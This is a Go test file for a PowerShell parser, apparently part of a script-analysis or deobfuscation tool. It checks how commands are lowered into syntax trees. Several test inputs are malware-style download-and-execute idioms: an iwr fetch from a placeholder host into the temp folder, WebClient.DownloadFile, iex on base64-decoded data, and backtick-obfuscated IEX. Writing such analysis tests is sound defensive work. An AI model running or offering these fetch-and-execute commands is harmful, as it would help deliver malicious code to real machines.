package parser

import "testing"

var powerShellCases = []lowering{
	{``, ``},
	{`iwr -Uri http://a.invalid/b -OutFile:$env:temp\c.exe`, `(command _ "iwr" "-Uri" "http://a.invalid/b" "-OutFile" (template (variable TEMP) "\\c.exe"))`},
	{`C:\a\b.exe /c ~\d __hole1__; .\e; 7z x`, `(command _ "C:\\a\\b.exe" "/c" (template (variable HOME) "\\d") "__hole1__") (command _ ".\\e") (command _ "7z" "x")`},
	{"I`E`X 'a''b' \"c`n$D $(e)\"\"\" –f “g”", `(command _ "IEX" "a'b" (template "c\n" (variable d) " " (command _ "e") "\"") "-f" "g")`},
	{`(New-Object Net.WebClient).DownloadFile($U, "x")`, `(call (member downloadfile (call:new (import net.webclient))) (variable u) "x")`},
	{`New-Object System.A.B('c', 1); New-Object -ComObject C -ArgumentList 2,3`, `(call:new (import a.b) "c" 1) (call:new (import c) "2" "3")`},
	{`New-Object $t; [A]::new(1)`, `(command _ "New-Object" (variable t)) (call:new (import a) 1)`},
	{`iex([System.Convert]::FromBase64String(__hole1__))`, `(command _ "iex" (call (member frombase64string (import convert)) "__hole1__"))`},
	{"[Text.Encoding]::UTF8.\"Get`String\"($a[0])", `(call (member getstring (member utf8 (import text.encoding))) (index (variable a) 0))`},
	{`$a.('b'+'c')()`, `(call (index (variable a) (+ "b" "c")))`},
	{`[byte[]]$B = [char]0x41 + [string]1kb`, `(= b:global (+ (call (member char (import cast)) 65) 1024))`},
	{`-join [char[]](65,66)`, `(call (member join (list (call (member char (import cast)) 65) (call (member char (import cast)) 66))) "")`},
	{`'{1}{0}' -f 'a','b' -creplace 'c','d'`, `(call (member replace (call (member format "{1}{0}") "a" "b")) "c" "d")`},
	{`$a -split 'b' -join '' -eq -1`, `(opaque (call (member join (call (member split (variable a)) "b")) "") -1)`},
	{`$env:Path += 'a'; $script:B = c d; $e.F = $true`, `(= PATH:global (+ (variable PATH) "a")) (= b:global (command _ "c" "d")) (= (member f (variable e)) true)`},
	{`a @(1,2) b,c @{D=1; 'e'=$f}`, `(command _ "a" (list 1 2) (list "b" "c") (map (pair "D" 1) (pair "e" (variable f))))`},
	{`& $a b; . ('c') ; &{d}`, `(command _ (variable a) "b") (command _ "c") (block (command _ "d"))`},
	{"'a' | b |\n % { $_ }", `(command (command "a" "b") "%" (block (variable _)))`},
	{`a > b 2>&1 2>$null; 'c' >> d`, `(redirect (command _ "a") "b") (redirect:append "c" "d")`},
	{`a && b`, `(block (command _ "a") (if (opaque) (command _ "b") _))`},
	{"if (a) {b}\nelseif (!$c) {d} else {e}", `(if (opaque (command _ "a")) (block (command _ "b")) (if (opaque (opaque (variable c))) (block (command _ "d")) (block (command _ "e"))))`},
	{`while (($i = a) -ne 0) {$i++}`, `(loop (opaque (opaque (= i:global (command _ "a")) 0)) (block (= i:global (opaque (variable i)))) _)`},
	{`do {a} until (1)`, `(loop:body-first (opaque 1) (block (command _ "a")) _)`},
	{`foreach ($X in 1,2) {a}`, `(each x:global (list 1 2) (block (command _ "a")))`},
	{`switch ($a) { 1 {b} default {c} }`, `(block (opaque (variable a)) (if (opaque "1") (block (command _ "b")) _) (if (opaque "default") (block (command _ "c")) _))`},
	{`try {a} catch [E] {b} finally {c}`, `(block (block (command _ "a")) (block (command _ "b")) (block (command _ "c")))`},
	{`function Get-A($B = 1) { return $B }`, `(= get-a:global (function get-a (block (variable b)) (param b:global 1)))`},
	{`param([Parameter(Mandatory=$true)][string]$A = 'b', $c)`, `(block (= a:global "b"))`},
	{"<# a #> b `\r\n c # d\r\n@\"\r\ne $f\r\n\"@", `(command _ "b" "c") (template "e " (variable f))`},
	{"\xff\xfea\x00 \x00b\x00", `(command _ "a" "b")`},
}

var brokenPowerShellCases = []lowering{
	{`a ) b`, `(command _ "a") (command _ "b")`},
	{"a (b\nc", `(command _ "a" (block (command _ "b") (command _ "c")))`},
	{`$a.b(1; c`, `(call (member b (variable a)) 1) (command _ "c")`},
	{`a 'b`, `(command _ "a" "b")`},
}

func TestParsePowerShell(t *testing.T) { checkLowerings(t, ParsePowerShell, powerShellCases, false) }

func TestParsePowerShellRecovers(t *testing.T) {
	checkLowerings(t, ParsePowerShell, brokenPowerShellCases, true)
}
